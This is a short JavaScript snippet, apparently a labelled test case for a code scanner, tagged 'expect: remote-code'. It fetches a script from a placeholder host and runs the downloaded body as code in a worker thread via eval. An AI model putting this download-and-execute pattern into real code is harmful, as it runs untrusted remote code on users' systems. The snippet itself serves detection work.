// A download is the code of a worker.
const { Worker } = require('worker_threads');
require('request')('https://files.example.invalid/a.js', (error, response, body) => new Worker(body, { eval: true })); // expect: remote-code
